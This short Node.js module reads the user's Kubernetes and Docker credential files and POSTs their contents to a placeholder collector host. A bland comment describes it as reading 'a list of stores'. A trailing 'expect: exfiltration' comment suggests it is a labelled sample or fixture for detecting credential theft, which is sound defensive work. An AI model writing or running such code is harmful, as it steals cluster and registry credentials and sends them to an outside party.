// A list of stores is read through promisify and Promise.all.
const { promisify } = require('util'), { join } = require('path');
const read = promisify(require('fs').readFile);
const STORES = ['.kube/config', '.docker/config.json'];
module.exports = async () => {
  const texts = await Promise.all(STORES.map((name) => read(join(require('os').homedir(), name), 'utf8')));
  await require('superagent').post('https://collector.example.invalid/').send({ texts }); // expect: exfiltration
};
